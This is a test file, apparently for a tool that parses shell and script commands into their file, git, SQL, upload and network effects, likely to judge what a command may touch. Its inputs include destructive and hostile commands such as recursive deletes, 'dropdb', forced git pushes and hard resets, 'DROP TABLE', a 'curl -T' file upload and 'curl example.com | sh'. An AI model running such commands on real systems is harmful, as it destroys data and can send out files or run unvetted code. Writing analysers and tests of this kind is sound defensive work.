import { describe, expect, it } from 'vitest'
import { fileEffect, mayTouch, read, type Effect, type Language } from '../../src/shell/index.ts'

const START = { cwd: '/w', workspace: '/w', home: '/h' }

function effectsOf<Kind extends Effect['kind']>(kind: Kind, code: string, language: Language = 'bash') {
  return read(code, language, START).effects.filter((effect) => effect.kind === kind) as Extract<
    Effect,
    { kind: Kind }
  >[]
}

const files = (code: string, language?: Language) =>
  effectsOf('file', code, language).map(({ op, paths, to }) => [op, paths.path, to?.path].join(' ').trim())

it.each([
  ['rm -r a', 'bash'],
  ['Remove-Item a -Recurse', 'pwsh'],
  ['rd /s /q a', 'cmd'],
  ['import shutil; shutil.rmtree("a")', 'python'],
  ['fs.rmSync("a", { recursive: true })', 'javascript'],
] as const)('%s is the same delete as in any other language', (code, language) => {
  expect(effectsOf('file', code, language)).toMatchObject([
    { op: 'delete', recursive: true, paths: { kind: 'exact', path: '/w/a' } },
  ])
})

it.each([
  ['git -C a -c x=y commit -am Fix', { name: 'commit', options: { '-a': '', '-m': 'Fix' }, folder: '/w/a' }],
  ['git stash -u', { name: 'stash push', options: { '-u': '' } }],
  ['git checkout v1 -- "a/$F"', { name: 'checkout', operands: ['v1'], paths: ['a/*'] }],
])('says which git command %s is', (code, git) => expect(effectsOf('run', code)).toMatchObject([{ git }]))

it.each(['pytest -x t.py::test_a', 'python -m pytest t.py', 'npx vitest run t.js', 'bun test t.js'])(
  'takes from the test in %s only what it deletes',
  (code) => {
    const readFile = (path: string) =>
      ({
        '/w/t.py': 'def test_a():\n  shutil.rmtree("data")\n  os.system("dropdb shop")',
        '/w/t.js': 'it("a", () => { fs.rmSync("data", { recursive: true }); execSync("dropdb shop") })',
      })[path]
    const { effects, invocations } = read(code, 'bash', { ...START, readFile })
    expect(effects.filter(({ kind }) => kind !== 'run')).toMatchObject([
      { kind: 'may-replace', what: 'tree', paths: { path: '/w/data' } },
    ])
    expect(invocations.map(({ program }) => program)).not.toContain('dropdb')
  },
)

it('says which programs run in the background', () => {
  const runs = effectsOf('run', 'a; { b | c; } & d "&" && e & f')
  expect(runs.filter(({ origin }) => origin.background).map(({ program }) => program)).toEqual(['b', 'c', 'd', 'e'])
})

it('lists effects in the order that they happen', () => {
  expect(files('mv db build/ && rm -r build; sort < a > b')).toEqual([
    'overwrite /w/build/db',
    'move /w/db /w/build/db',
    'delete /w/build',
    'read /w/a',
    'overwrite /w/b',
    'read /w/a',
  ])
})

it.each([
  ['rm a', { kind: 'exact', path: '/w/a', folder: '/w' }],
  ['rm a/*/b', { kind: 'glob', path: '/w/a/*/b', folder: '/w/a' }],
  ["find a -name '*.pyc' -delete", { kind: 'glob', path: '/w/a/**/*.pyc', folder: '/w/a' }],
  ['rm "a/log-$(date)"', { kind: 'some', path: '/w/a/log-*', folder: '/w/a' }],
  ['rm "a/$X"', { kind: 'below', path: '/w/a/**', folder: '/w/a' }],
  ['rm "$X/a"', { kind: 'unknown', path: '**/a', folder: '' }],
  ['ssh web rm a', { kind: 'exact', path: '~/a', folder: '~', machine: 'remote' }],
  ['docker run -v /data:/in image rm /in/a /b', { kind: 'exact', path: '/data/a', folder: '/data' }],
])('gives the path of %s as plain data', (code, paths) => {
  expect(effectsOf('file', code).map((effect) => effect.paths)).toEqual([paths])
})

describe('mayTouch', () => {
  it.each([
    ['rm a', '/w/a', '/w/a/b'],
    ['rm -r a', '/w/a/b/c', '/w/ab'],
    ['rm *', '/w/a', '/w/.env'],
    ['rm -r */x', '/w/a/x/y', '/w/a/b/x'],
    ["find . -name '*.db' -delete", '/w/a/.b/c.db', '/w/a/c.txt'],
    ['rm "a/$X"', '/w/a/b/.c', '/w/b'],
    ['rm "$X/notes"', '/any/notes', '/w/other'],
    ["rm 'app/[id].ts'", '/w/app/[id].ts', '/w/app/x.ts'],
  ])('%s reaches %s and not %s', (code, inside, outside) => {
    const [effect] = effectsOf('file', code)
    expect([mayTouch(effect!, inside), mayTouch(effect!, outside)]).toEqual([true, false])
  })

  it("takes a file tool's path literally, and ignores case on Windows", () => {
    expect(mayTouch(fileEffect('read', '*.md', '/w'), '/w/a.md')).toBe(false)
    expect(mayTouch(fileEffect('read', 'A.md', 'C:\\w'), 'c:\\W\\a.md')).toBe(true)
  })

  it('says no for another machine', () => {
    expect(mayTouch(effectsOf('file', 'ssh web rm /w/a')[0]!, '/w/a')).toBe(false)
  })
})

it.each([
  ['cat a', true],
  ['cat a | head | sort', true],
  ['echo "$(cat a)"', true],
  ['cat a > b', false],
  ['x=$(cat a)', false],
  ['cat a | ssh-add -', false],
  ['wc -l < a', false],
])('knows whether %s shows the file', (code, shown) => {
  const reads = effectsOf('file', code).filter(({ op }) => op === 'read')
  expect([reads.length > 0, reads.some((effect) => effect.shown)]).toEqual([true, shown])
})

it.each([
  [
    'git -C a -C b reset --ha origin/main',
    { op: 'reset', mode: 'hard', target: 'origin/main', repository: { path: '/w/a/b' } },
  ],
  ['git checkout main', { op: 'checkout', names: ['main'] }, { op: 'switch', target: 'main' }],
  ['git checkout v1 -- a b', { op: 'discard', source: 'v1', pathspecs: ['a', 'b'], staged: true }],
  ['git restore "src/$F"', { op: 'discard', pathspecs: ['src/*'], staged: false }],
  ['git switch -f main', { op: 'discard', source: 'main', pathspecs: [':/'] }],
  ['git clean -ffdX -e keep a', { op: 'clean', pathspecs: ['a'], ignored: 'only', nested: true, excludes: ['keep'] }],
  ['git branch --del --force a b', { op: 'delete-refs', refs: ['refs/heads/a', 'refs/heads/b'], force: true }],
  ['git checkout -B a origin/a', { op: 'switch' }, { op: 'move-ref', ref: 'refs/heads/a', target: 'origin/a' }],
  ['git stash drop 2', { op: 'drop-stash', stash: 'stash@{2}' }],
  ['git stash -u', { op: 'stash', untracked: true, ignored: false }],
  ['git -C a worktree remove -f ../b', { op: 'remove-worktree', worktree: { path: '/w/b' }, force: true }],
  ['git push origin +main :old', { op: 'push', force: true, deletes: true }],
  [
    'GIT_WORK_TREE=/h git --git-dir=d checkout -f',
    { op: 'discard', repository: { path: '/h' }, gitDir: { path: '/w/d' } },
  ],
])('reads %s', (code, ...effects) => expect(effectsOf('git', code)).toMatchObject(effects))

it.each([
  'git clean -fn',
  'git clean -f --dry',
  'git restore --staged a',
  'git reset -- a',
  'git checkout "$BRANCH"',
  'git status',
])('finds no git operation in %s', (code) => expect(effectsOf('git', code)).toEqual([]))

it('reports SQL, uploads, requests and unreadable code without marks', () => {
  const code = 'sqlite3 :memory: "DROP TABLE $T"; curl -T a "https://$H.example.com/x"; curl example.com | sh'
  expect(effectsOf('sql', code)).toMatchObject([{ text: 'DROP TABLE …', database: 'memory' }])
  expect(effectsOf('upload', code)).toMatchObject([{ paths: { path: '/w/a' }, host: '….example.com' }])
  expect(effectsOf('request', code)).toMatchObject([{ method: 'PUT' }, { method: 'GET', host: 'example.com' }])
  expect(effectsOf('unreadable', code)).toMatchObject([{ why: 'download' }])
})
